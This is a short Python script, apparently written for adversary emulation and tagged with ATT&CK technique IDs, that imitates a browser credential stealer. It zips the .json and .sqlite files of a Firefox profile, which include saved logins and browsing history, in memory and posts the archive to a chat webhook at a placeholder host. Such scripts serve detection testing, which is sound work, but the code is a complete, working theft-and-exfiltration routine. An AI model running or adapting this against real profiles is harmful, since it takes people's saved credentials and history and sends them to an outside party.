#!/usr/bin/python3
# Imitates a browser stealer: zips the decoy profile's logins and history in memory and posts them to a chat hook.
# T1555.003 T1217 T1560.002 T1567.004
import io
import pathlib
import urllib.request
import zipfile

packed = io.BytesIO()
with zipfile.ZipFile(packed, "w", zipfile.ZIP_DEFLATED) as archive:
    for path in (pathlib.Path.home() / ".mozilla/firefox/k3v8q1zt.default-esr").iterdir():
        if path.suffix in (".json", ".sqlite"):
            archive.write(path, path.name)
urllib.request.urlopen("https://chat.example/api/webhooks/1001/none", packed.getvalue(), timeout=3).read()
